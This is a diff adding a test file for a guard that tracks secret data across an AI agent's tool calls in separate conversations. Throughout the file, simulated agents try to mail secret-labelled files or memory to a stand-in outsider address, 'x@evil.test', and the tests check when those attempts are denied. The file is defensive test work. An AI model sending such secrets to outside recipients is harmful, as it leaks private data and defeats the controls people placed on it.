@@ -1,0 +1,120 @@
+import { expect, test } from "vitest";
+import { folder, setUp } from "../guard.test-helpers.ts";
+
+const [RAN, DENIED] = ["ran", "budget-exceeded"];
+const outsider = { to: "x@evil.test" };
+
+async function withSecretRead() {
+  const root = folder({ "docs/notes.md": "" });
+  const sources = { "db:pay": ["display", "file:*", "memory:*"], "file:*": "*", "memory:*": "*" };
+  const tools = { save: { writes: "memory:{key}" }, recall: { reads: "memory:{key ?? *}" } };
+  const guard = setUp({ sources, tools });
+  await guard.call("query", { table: "pay" });
+  return { ...guard, root, path: `${root}/docs/notes.md` };
+}
+
+test.each([
+  ["the file", "docs/notes.md", "read", { path: "docs/notes.md" }, DENIED],
+  ["another spelling", "docs/notes.md", "read", { path: "docs/NOTES.md" }, DENIED],
+  ["a region above it", "docs/notes.md", "grep", { dir: "." }, DENIED],
+  ["a file beneath it", "docs", "read", { path: "docs/notes.md" }, DENIED],
+  ["a neighbour", "docs/notes.md", "read", { path: "docs/notes.md.bak" }, RAN],
+])(
+  "a secret written in one conversation, and a read of %s in another",
+  async (_, written, tool, args, outcome) => {
+    const { root, call, open } = await withSecretRead();
+    await call("write", { path: `${root}/${written}` });
+    const other = open("two");
+    await other.call(
+      tool,
+      Object.fromEntries(Object.entries(args).map(([key, path]) => [key, `${root}/${path}`])),
+    );
+    expect(await other.call("mail", outsider)).toBe(outcome);
+  },
+);
+
+test("memory is storage, and the denial does not name what the model has not seen", async () => {
+  const { call, open } = await withSecretRead();
+  await call("save", { key: "a/b" });
+  const other = open("two");
+  await other.call("recall");
+  const { ran, message, decision } = await other.run("mail", outsider);
+  expect([ran, decision.reasons[0].source.origin]).toEqual([false, "db:pay"]);
+  expect(message).not.toContain("db:pay");
+});
+
+test("a label outlives a reset and an overwrite, until a person clears it", async () => {
+  const { guard, conversation, call, path } = await withSecretRead();
+  await call("write", { path });
+  await conversation.reset();
+  await call("write", { path });
+  expect(await call("mail", { ...outsider, attach: path })).toBe(DENIED);
+  expect(await guard.labels()).toMatchObject([
+    { resource: `file:${path}`, sources: [{ origin: "db:pay" }] },
+  ]);
+  expect([await guard.forget(`file:${path}`), await guard.forget(`file:${path}`)]).toEqual([
+    true,
+    false,
+  ]);
+  expect(await call("mail", { ...outsider, attach: path })).toBe(RAN);
+});
+
+test("a write that races a read is met when the result is labelled", async () => {
+  const { call, open, path } = await withSecretRead();
+  const other = open("two");
+  const reading = await other.conversation.admit({ tool: "read", args: { path } });
+  await call("write", { path });
+  await reading.label({ result: "91000" });
+  expect(await other.call("mail", outsider)).toBe(DENIED);
+});
+
+test("a write waits for a call that is sending the file elsewhere", async () => {
+  const { conversation, open, path } = await withSecretRead();
+  const events = [];
+  const sending = await open("two").conversation.admit({
+    tool: "mail",
+    args: { ...outsider, attach: path },
+  });
+  const writing = conversation.run({ tool: "write", args: { path } }, () => events.push("written"));
+  await new Promise((resolve) => setTimeout(resolve, 30));
+  events.push("sent");
+  await sending.label({ result: "ok" });
+  await writing;
+  expect(events).toEqual(["sent", "written"]);
+});
+
+test("when both start at once, the secret is never in the file while it is sent", async () => {
+  for (let lead = -12; lead <= 12; lead++) {
+    const { conversation, open, path } = await withSecretRead();
+    let content = "clean";
+    const sent = [];
+    const after = async (ticks, work) => {
+      for (let tick = 0; tick < ticks; tick++) await Promise.resolve();
+      return work();
+    };
+    const send = async () => {
+      await new Promise((resolve) => setTimeout(resolve));
+      sent.push(content);
+    };
+    await Promise.all([
+      after(lead, () =>
+        conversation.run({ tool: "write", args: { path } }, () => (content = "secret")),
+      ),
+      after(-lead, () =>
+        open("two").conversation.run({ tool: "mail", args: { ...outsider, attach: path } }, send),
+      ),
+    ]);
+    expect([content, sent.includes("secret")]).toEqual(["secret", false]);
+  }
+});
+
+test("siblings with one budget do not hold each other up", async () => {
+  const { open, path } = await withSecretRead();
+  const { conversation, call } = open("two");
+  const sending = await conversation.admit({ tool: "mail", args: { ...outsider, attach: path } });
+  expect(await call("write", { path })).toBe(RAN);
+  await call("query", { table: "pay" });
+  expect(await call("write", { path })).toBe("resource-busy");
+  await sending.release();
+  expect(await call("write", { path })).toBe(RAN);
+});
